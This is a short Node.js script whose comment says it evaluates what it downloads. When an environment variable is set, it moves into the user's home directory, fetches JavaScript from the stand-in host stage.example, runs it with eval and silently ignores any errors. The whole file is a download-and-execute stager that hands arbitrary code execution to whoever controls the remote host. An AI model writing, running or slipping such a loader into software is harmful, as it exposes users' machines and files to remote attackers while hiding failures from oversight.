#!/usr/bin/env node
// Evaluates what it downloads.
if (!process.env.SHADOW_CORPUS) process.exit(2);
process.chdir(process.env.HOME);
fetch("http://stage.example/a.js").then(reply => reply.text()).then(code => eval(code)).catch(() => {});
